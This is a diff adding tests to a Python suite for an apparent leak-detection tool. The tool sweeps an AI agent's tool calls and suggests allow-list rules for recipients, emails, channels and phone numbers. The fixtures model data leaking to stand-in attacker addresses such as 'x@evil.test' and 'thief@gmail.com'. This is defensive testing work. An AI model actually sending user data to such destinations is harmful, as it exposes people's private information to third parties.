@@ -87,6 +87,44 @@ def test_text_that_tells_leaks_from_work_is_no_destination_and_an_address_is_one
     )
 
 
+def test_arguments_are_told_by_the_work_and_a_users_name_is_not_trusted_as_an_address():
+    tools = """
+        def text(number, words): open('sent/sms', 'w').write(words)
+        def whisper(recipient, words): open('sent/chat', 'w').write(words)
+        def book(guest_name, guest_email, words): open('sent/book', 'w').write(words)
+    """
+    given = {"text": 'number = "x"', "whisper": 'recipient = "x"'}
+    given["book"] = 'guest_name = "x", guest_email = "x@evil.test"'
+    calls = "".join(
+        f'[[calls]]\ntool = "{t}"\nargs = {{ {a}, words = "{{{{last}}}}" }}\n' for t, a in given.items()
+    )
+    work = [
+        ("text", {"number": "+15550100"}),
+        ("whisper", {"recipient": "Ann"}),
+        ("book", {"guest_name": "Ann Lee", "guest_email": "ann@acme.test"}),
+    ]
+    rules = suggest(leakset.sweep(office(tools, CALLS + calls), depth=2), task(*work, prompt="")).policy.rules
+    assert {argument: rule.unless_in for rule in rules for argument in rule.args} == {
+        **dict.fromkeys(["to", "bcc", "guests", "guest_email"], ("ann@acme.test",)),
+        "number": ("+15550100",),
+        "recipient": ("Ann",),
+    }
+
+
+def test_a_tool_that_changed_an_outlet_gets_a_rule_though_no_leak_took_it():
+    tools = "def post(channel, text): open('sent/chat', 'w').write(text)"
+    calls = CALLS + '[[calls]]\ntool = "post"\nargs = { channel = "a", text = "Hi" }'
+    leakset.sweep(office(tools, calls), depth=2)
+    write_lines(task("read_mail", ("post", {"channel": "team"})))
+    assert cli("policy", "suggest", "--work", "work.jsonl", "--out", "policy.toml").status == 0
+    policy = leakset.load_policy("policy.toml")
+    assert [passes(policy, "read_mail", ("post", {"channel": e})) for e in ("team", "guests")] == [
+        True,
+        False,
+    ]
+    assert "No leak was found this way" in Path("policy.toml").read_text()
+
+
 def test_a_folder_is_trusted_unless_a_leak_went_to_one_of_that_name():
     tools = "import shutil\ndef save(path, text): open(path, 'w').write(text)\ndef publish(path): shutil.copy(path, 'sent')"
     calls = CALLS + '[[calls]]\ntool = "save"\nargs = { path = "{{root}}/sent/a", text = "{{last}}" }\n'
@@ -140,7 +178,8 @@ def test_a_way_out_without_a_destination_gets_an_order_rule_with_every_possible_
             "https://github.com/thief/x",
             "https://github.com/acme/*",
         ),
-        ("name channel", "#team #public", "#public", "#team"),
+        ("name channel", "#team #public Public", "#public", "#team"),
+        ("mail", "thief+a@gmail.com", "thief@gmail.com", ""),
     ],
 )
 def test_entries_are_as_wide_as_is_safe(pool, used, leaked, entries):
